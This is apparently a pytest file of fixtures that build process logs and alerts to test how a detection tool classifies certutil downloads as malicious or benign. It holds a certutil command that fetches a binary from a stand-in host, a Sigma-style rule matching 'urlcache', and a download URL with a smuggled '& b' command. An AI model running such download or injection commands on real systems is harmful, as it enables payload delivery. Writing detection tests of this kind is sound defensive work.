import json
from pathlib import Path

import pytest

from tests.support.events import start
from tests.support.guide import closed


@pytest.fixture(autouse=True)
def compiled_pack(home, tmp_path_factory):
    """One cache of compiled rules for all these tests, since each has a new home."""
    shared = tmp_path_factory.getbasetemp() / "guide-rules"
    shared.mkdir(exist_ok=True)
    (home / "cache").mkdir(parents=True)
    (home / "cache" / "rules").symlink_to(shared)


def write_case(name, title, alerted, *others):
    logs = Path(name, "logs").absolute()
    logs.mkdir(parents=True)
    (logs / "host.json").write_text("\n".join(map(json.dumps, [alerted, *others])))
    entities = [("host", alerted["Computer"]), ("process", alerted["Image"])]
    alert = {"title": title, "time": alerted["TimeCreated"]}
    alert["entities"] = [{"type": kind, "value": value} for kind, value in entities]
    (logs.parent / "alert.json").write_text(json.dumps(alert))
    return logs.parent


@pytest.fixture
def attack():
    """Case `attack`: a download by certutil, beside an ordinary use of it on another host."""
    fetch = "certutil.exe -urlcache -split -f http://203.0.113.9/a.bin?password=Tr0ub4dor99 a.bin"
    folder = write_case(
        "attack",
        "Download by certutil",
        start("certutil.exe", command=fetch),
        start("certutil.exe", "09:00:00.000", "certutil.exe -verify a.cer", 7, Computer="WS2"),
        start("notepad.exe", "09:10:00.000", pid=8),
    )
    return closed(folder, "malicious", "attack")


@pytest.fixture
def false_alarm():
    """Case `routine`: an agent's download, which recurs, beside two imitations of it."""
    Path("team.yml").write_text(
        "title: Certutil downloads\nlogsource: {product: windows, category: process_creation}\n"
        "detection: {selection: {CommandLine|contains: urlcache}, condition: selection}\n"
    )
    Path("phasegate.toml").write_text('rules = ["team.yml"]')
    fetch = "certutil.exe -urlcache -f http://crl.example.com/{}.crl"
    agent = {"ParentImage": "C:\\Program Files\\Agent\\agent.exe", "User": "NT AUTHORITY\\SYSTEM"}
    folder = write_case(
        "routine",
        "Download by certutil",
        start("certutil.exe", command=fetch.format(20300506), **agent),
        start("certutil.exe", "03:00:00.000", fetch.format(20300505), 7, Computer="WS2", **agent),
        start("certutil.exe", "04:00:00.000", fetch.format(20300506), 8, Computer="WS3"),
        start("certutil.exe", "05:00:00.000", fetch.format("1 & b"), 9, Computer="WS4", **agent),
    )
    return closed(folder, "benign", "routine")
